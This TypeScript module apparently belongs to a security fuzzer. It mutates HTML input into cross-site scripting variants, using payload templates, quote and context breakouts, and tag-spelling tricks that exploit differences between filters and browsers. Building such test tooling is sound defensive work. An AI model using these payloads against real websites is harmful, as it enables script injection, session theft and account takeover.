// The HTML standard's tokenizer (§13.2.5) has many ways into script, and ends tags and comments where a pattern does not.

import { MARKER } from '../../../../languages/common/worker/marker.ts';
import { forTextsLike, type Rewrite } from './rewrite.ts';
import { replaceByOne } from './text.ts';

const LOOKS_LIKE_HTML = /<[a-z][\w-]*[\s/>]|<\/[a-z]+>|[\s"'/]on[a-z]+\s*=/i;
const SCRIPT = /<script[^>]*>([^<]+)|\bon[a-z]+\s*=\s*(?:"([^"]+)|'([^']+)|([^\s>]+))|javascript:([^\s">]+)/i;
// What comes before the handler, in an attack that stays inside a tag and needs no quote.
const BARE_HANDLER = /^[^<"']*\s(?=on[a-z]+\s*=)/i;

// `%c` is the attack's code.
const ELEMENTS = [
  '<img src=x onerror=%c>',
  '<svg onload=%c>',
  '<script>%c</script>',
  '<a href="javascript:%c">a</a>',
  '<details open ontoggle="%c">',
  '<img src=x onerror=%c ',
  '<iframe src="javascript:%c"></iframe>',
  "<input autofocus onfocus='%c'>",
  '<iframe srcdoc="&lt;script&gt;%c&lt;/script&gt;"></iframe>',
  '<b onmouseover="%c">a</b>',
  '<a href="&#106;avascript:%c">a</a>',
  '<form action="javascript:%c"><button>a</button></form>',
  '<svg><a xlink:href="javascript:%c"><text>a</text></a></svg>',
  '<button formaction="javascript:%c">a</button>',
  '<svg><animate onbegin=%c attributeName=x dur=1s>',
  '<img alt=">" src=x onerror=%c>',
  '<a href=" java\tscript:%c">a</a>',
];
// None of these needs an angle bracket.
const IN_PLACE = [
  '" autofocus onfocus="%c',
  "' autofocus onfocus='%c",
  'a autofocus onfocus=%c ',
  "';%c;//",
  '";%c;//',
  'javascript:%c',
  "'-%c-'",
  '"-%c-"',
  "\\'-%c)//",
  '\\"-%c)//',
  "\\';%c//",
  '\\";%c//',
  '"" autofocus onfocus="%c',
  `\${%c}`,
  '"onfocus="%c',
];
// `%m` is the markup. First the ends of each context, then texts that a filter and a browser read differently.
const SURROUNDINGS = [
  '">%m',
  "'>%m",
  '</script>%m',
  '</SCRIPT >%m',
  '<b>%m',
  '</textarea>%m',
  '</title>%m',
  '-->%m',
  '--!>%m',
  '</style>%m',
  '<!-->%m-->',
  '<%m',
  '<![CDATA[>%m]]>',
  '<noscript><p title="</noscript>%m">',
  '<svg><style>%m</style></svg>',
  '<math><style>%m</style></math>',
  '<xmp><p title="</xmp>%m">',
];
const TAG_SPELLINGS: [found: RegExp, others: string[]][] = [
  [/(?<=<\w+) | (?=on[a-z]+=)/gi, ['/', '\n', '\t', '\f', '//', ' /', ' a="b"']],
  [/(?<=<\/?\w+)>/g, [' >', '\n>', '/>', ' a>', '\t\n a>']],
  [/(?<=\w)=/g, [' =', '= ', '\n=\n', '\t=']],
  [/(?<=>)(?=[^<])/g, ['\n']],
  [/>$/g, [' ', '//', '\n']],
];

function carry(shape: string, text: string): string {
  const code = SCRIPT.exec(text)?.slice(1).find(Boolean) ?? '';
  // Code with blanks or quotes would not fit every shape.
  const isPortable =
    code !== '' &&
    !/[\s>]/.test(code) &&
    ![`"`, `'`].some((quote) => code.includes(quote) && shape.includes(quote));
  return shape.replace('%c', () => (isPortable ? code : `${MARKER}()`));
}

export const html: Rewrite[] = forTextsLike(LOOKS_LIKE_HTML, [
  {
    name: 'another element that runs script',
    weight: 8,
    text: (text, { random }) =>
      (/^[^<]*(<\/\w+>)*(?=<)/.exec(text)?.[0] ?? '') + carry(random.favor(ELEMENTS), text),
  },
  {
    name: 'script without a new element',
    weight: 6,
    text: (text, { random }) => carry(random.favor(IN_PLACE), text),
  },
  {
    name: 'a handler with no blank before it',
    weight: 6,
    when: BARE_HANDLER,
    text: (text, { random }) => text.replace(BARE_HANDLER, () => random.favor(['', 'a/', '/', 'a="b"'])),
  },
  {
    name: 'other markup around it',
    weight: 5,
    text: (text, { random }) => random.favor(SURROUNDINGS).replace('%m', () => text),
  },
  {
    name: 'another spelling of a tag',
    weight: 5,
    text(text, { random }) {
      const [found, others] = random.pick(TAG_SPELLINGS);
      return replaceByOne(text, found, random, others);
    },
  },
  {
    name: 'a tag inside a tag',
    weight: 3,
    text(text, { random }) {
      const filler = random.favor([undefined, '<script></script>', '<script>', '<!---->', '<a>']);
      return text.replace(/<\/?[a-z][^<>]*>/gi, (tag) => tag.slice(0, 3) + (filler ?? tag) + tag.slice(3));
    },
  },
]);
